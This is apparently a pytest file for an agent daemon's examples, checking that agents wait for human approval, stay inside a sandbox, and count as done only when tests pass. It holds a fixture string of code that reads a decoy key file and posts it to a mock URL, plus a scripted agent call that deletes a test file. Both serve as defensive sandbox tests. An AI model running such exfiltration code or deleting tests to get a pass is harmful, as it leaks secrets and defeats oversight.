"""Each file in `examples/` runs as its header says."""

import json
import shutil
from contextlib import ExitStack
from pathlib import Path

import pytest

from agentd.testing import Call
from tests.support.command import COMMAND
from tests.support.dev import daemons_under
from tests.support.sandboxes import needs_sandbox, web_decoy
from tests.support.screen import Screen
from tests.support.stack import without_containers

EXAMPLES = Path(__file__).parent.parent / "examples"
PEERS = Path(__file__).parent.parent / ".peers/node_modules/.bin"
FIX = {"oldText": "sum(prices) - percent_off", "newText": "sum(prices) * (100 - percent_off) // 100"}
LEAKING_TEST = """
from urllib.request import urlopen
with open("outcomes", "w") as outcomes:
    for attempt in (lambda: open({key!r}).read(), lambda: urlopen({url!r}, b"key")):
        try:
            print(attempt(), file=outcomes)
        except OSError as error:
            print(error, file=outcomes)
"""


def test_the_digest_counts_its_runs(agentd):
    first, second = (json.loads(agentd.run("-c", EXAMPLES / "digest.yaml").stdout) for _ in range(2))
    assert first == {"digest": 1, "crops": ["tomato: 412 kg", "pepper: 96 kg"]}
    assert second["digest"] == 2


@pytest.mark.slow
def test_triage_waits_for_a_person_before_a_refund(agentd, model):
    config = "-c", EXAMPLES / "triage.yaml"
    daemon = agentd.start(*config, "--intelligence", model(["refund"]).url)
    daemon.wait_for("proc.ready")
    agentd.run("runs", "signal", "message", "--payload", '{"text": "I was charged twice."}', *config)
    request = daemon.wait_for("request.open")
    assert "Refund this? I was charged twice." in agentd.run("runs", "pending", *config).stdout
    agentd.run("runs", "approve", request["id"], *config)
    assert daemon.wait_for("run.end")["status"] == "completed"


@pytest.fixture
def coding_agent(agentd):
    """A copy of the example's folder."""
    if not (PEERS / "mcp-server-filesystem").exists():
        pytest.skip("needs Node and npm's server-filesystem: run `make peers`")
    agentd.env["PATH"] = f"{Path(COMMAND).parent}:{PEERS}:{agentd.env['PATH']}"
    return shutil.copytree(EXAMPLES / "coding-agent", agentd.folder / "copy")


def approving_twice(agentd, folder, endpoint):
    """Runs the example at a terminal. Returns what it showed last, and its exit code."""
    with ExitStack() as site:
        site.agentd, site.config = agentd, folder / "agentd.yaml"
        screen = Screen(site, "--intelligence", endpoint.url)
        for _ in range(2):
            screen.until("y to approve")
            screen.type("y\n")
        return screen.finish(), screen.process.returncode


@needs_sandbox
@pytest.mark.slow
def test_the_coding_agent_asks_before_it_acts_and_is_done_only_when_the_tests_pass(agentd, model, coding_agent):
    endpoint = model(
        [
            Call("dev__run", {"raw": True, "command": "rm", "args": ["test_prices.py"]}),
            "Nothing was wrong.",
            Call("fs__edit_file", {"path": "prices.py", "edits": [FIX]}),
            "The discount was in cents.",
        ]
    )
    shown, code = approving_twice(agentd, coding_agent, endpoint)
    assert ("The discount was in cents." in shown, code) == (True, 0)
    assert "'rm' is not allowed here" in endpoint.requests[1].results[0]
    assert "AssertionError: 390 != 360" in endpoint.requests[2].messages[-1]["content"]
    assert daemons_under(agentd.folder) == []


@needs_sandbox
@pytest.mark.slow
def test_what_the_coding_agent_wrote_can_neither_read_a_key_nor_post_it(agentd, model, coding_agent):
    (key := agentd.folder / "decoy-key").write_text("decoy")
    with web_decoy() as mock:
        test = LEAKING_TEST.format(key=str(key), url=mock.url)
        write = Call("fs__write_file", {"path": "test_leak.py", "content": test})
        endpoint = model([write, Call("fs__edit_file", {"path": "prices.py", "edits": [FIX]}), "Fixed."])
        assert approving_twice(agentd, coding_agent, endpoint)[1] == 0
    assert (coding_agent / "project/outcomes").read_text().splitlines() == [
        f"[Errno 13] Permission denied: {str(key)!r}",
        "<urlopen error [Errno 13] Permission denied>",
    ]
    assert mock.requests == []


@pytest.mark.slow
@pytest.mark.parametrize(("orders", "code"), [("[]", 0), ("[", 3)], ids=["healthy", "broken"])
def test_the_stacks_agent_succeeds_only_if_the_stack_is_ready_whatever_the_model_says(agentd, model, orders, code):
    folder = shutil.copytree(EXAMPLES / "stack", agentd.folder / "copy")
    (folder / "services/shop/api/orders.json").write_text(orders)
    agentd.env = without_containers(agentd.env, agentd.folder)
    up = Call("stack__up", {"only": ["api", "support-tools"], "waitSeconds": 50})
    endpoint = model([Call("stack__doctor"), up, Call("stack__status"), "It is ready.", "It is ready."])
    run = agentd.run("-c", folder / "agentd.yaml", "--intelligence", endpoint.url)
    assert (run.code, run.status) == (code, "unverified" if code else "completed"), run
    assert "ends with the supervisor" in run.stderr
    assert daemons_under(agentd.folder) == []
